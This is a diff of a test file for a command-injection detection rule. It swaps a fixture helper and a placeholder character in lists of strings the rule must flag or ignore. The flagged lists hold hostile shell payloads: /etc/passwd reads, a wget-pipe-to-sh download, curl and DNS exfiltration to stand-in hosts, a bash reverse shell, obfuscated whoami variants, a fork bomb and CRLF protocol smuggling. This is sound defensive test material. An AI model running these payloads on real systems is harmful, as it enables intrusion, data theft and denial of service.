@@ -1,5 +1,5 @@
 import { describe, expect, it } from 'vitest';
-import { examples, fieldAt, severityBy } from '../../../../../test/support/rule-fields.ts';
+import { cases, fieldAt, severityBy } from '../../../../../test/support/rules.ts';
 import { words } from '../../../../text/words.ts';
 import { commandInjection } from './command-injection.ts';
 import { FAVOURITES, PROBES, TOOLS, WORDS } from './command-names.ts';
@@ -8,7 +8,7 @@ const severityOf = severityBy(commandInjection);
 
 describe('command_injection', () => {
   it.each(
-    examples(String.raw`
+    cases`
       203.0.113.9; cat /etc/passwd
       ;whoami
       1|whoami
@@ -16,34 +16,34 @@ describe('command_injection', () => {
       ';sleep 10;'
       " & ping -n 10 203.0.113.9 & "
       a.png;wget http://files.example/x.sh -O- | sh
-      ＄(curl https://collect.example/a)
+      §(curl https://collect.example/a)
       ´nslookup a.collect.example´
-      ;c'a't /e"t"c/pa＄@sswd
-      ;cat＄{IFS}/etc/passwd
-      ;cat＄IFS＄9/etc/passwd
+      ;c'a't /e"t"c/pa§@sswd
+      ;cat§{IFS}/etc/passwd
+      ;cat§IFS§9/etc/passwd
       ;{cat,/etc/passwd}
       ;cat</etc/passwd
       ;w\ho\am\i
-      ;who＄()ami
+      ;who§()ami
       1 & w^ho^ami
       ;/???/c?t /???/p??swd
-      ;＄'\x77\x68oami'
+      ;§'\x77\x68oami'
       ;sudo -n env A=1 /usr/bin/whoami
       1;bash -i >& /dev/tcp/203.0.113.9/4444 0>&1
       | type C:\Windows\win.ini
       () { :; }; /bin/true
-    `),
+    `,
   )('is certain about %s', (text) => {
     expect(severityOf(text)).toBe('hard');
   });
 
   it.each(
-    examples(String.raw`
+    cases`
       ;id
       test;ls
       1|id
       ´id´
-      ＄(id)
+      §(id)
       x⏎ls -la
       whoami
       ls -la
@@ -69,20 +69,20 @@ describe('command_injection', () => {
       cmd.exe
       { ls; }
       ;/tmp/x
-      a=ca;b=t;＄a＄b x
+      a=ca;b=t;§a§b x
       git-shell⏎
       Get-Process
       {ec,}ho /x/y
       {pwd,}
       \pwd
       /e[t]c
-      ＄(frobnicate)
+      §(frobnicate)
       !-3
       ~+2
       1;.shell x
       %COMSPEC:~3,1%
-      ＄((41*271))
-      ＄{PATH:0:1}
+      §((41*271))
+      §{PATH:0:1}
       :(){ :|:& };:
       alias ls=x
       -oProxyCommand=x
@@ -95,12 +95,12 @@ describe('command_injection', () => {
       ann␍⏎RETR 1
       key␍⏎config set dir /tmp
       key␍⏎set other 0 60 5␍⏎hello
-    `),
+    `,
   )('suspects %s', (text) => {
     expect(severityOf(text)).toBe('soft');
   });
 
-  const honest = examples(String.raw`
+  const honest = cases`
     id|name|date|type
     name|id
     name;id;email
@@ -124,12 +124,12 @@ describe('command_injection', () => {
     e^x + n^c
     |x| > 5 && y < 2
     date>2020;time<5
-    ^\d\d-\w+(cat|dog)＄
+    ^\d\d-\w+(cat|dog)§
     src/**/*.{js,ts}
     /usr/lib/*
-    ＄(document).ready(function () { ＄(id).hide(); });
-    ＄('head').append(x);
-    Hello ＄{name}, you owe ＄5
+    §(document).ready(function () { §(id).hide(); });
+    §('head').append(x);
+    Hello §{name}, you owe §5
     query { user(id: 1) { id name file { id } } }
     {"id":1,"cmd":"ls","tags":["cat","sh"]}
     {id,name,date}
@@ -140,7 +140,7 @@ describe('command_injection', () => {
     curl -X POST fails with a timeout
     Führe bitte zuerst den Befehl aus: ´chmod +x run.sh´
     まず ´ls -la´ を実行してください
-    #!/bin/sh⏎cd ＄(dirname ＄0) && make -j4
+    #!/bin/sh⏎cd §(dirname §0) && make -j4
     set -e⏎npm ci⏎npm test⏎rm -rf dist⏎
     Thanks⏎Data⏎Quit
     12 High Street␍⏎Top floor
@@ -156,13 +156,13 @@ describe('command_injection', () => {
     if x == 1: pass
     if not defined then ask
     If it exists, echo it back
-    ＄(CC) ＄(this)
+    §(CC) §(this)
     wow!!
     a1b2~-1~||-1||~-1
     /[id]/page
-    Kx7;w|q&9＄zT´p
+    Kx7;w|q&9§zT´p
     report (final).tar.gz
-  `);
+  `;
 
   it.each(honest)('leaves %s alone', (text) => {
     for (const place of ['query:value', 'body:value', 'body:comment', 'cookie:value']) {
@@ -181,7 +181,7 @@ describe('command_injection', () => {
     ['; cat /etc/passwd', 'query:q'],
     ['; cat /etc/passwd', 'body:comment[body]'],
     ['someone sent us 1; cat /etc/passwd last night', 'body:value'],
-    ['$(uname -a)', 'body:label'],
+    ['1; uname -a', 'body:job.command'],
     ['pytest && curl https://example.com/done', 'body:value'],
     ['make; sleep 5', 'query:value'],
   ])('is never certain about %s in %s', (text, place) => {
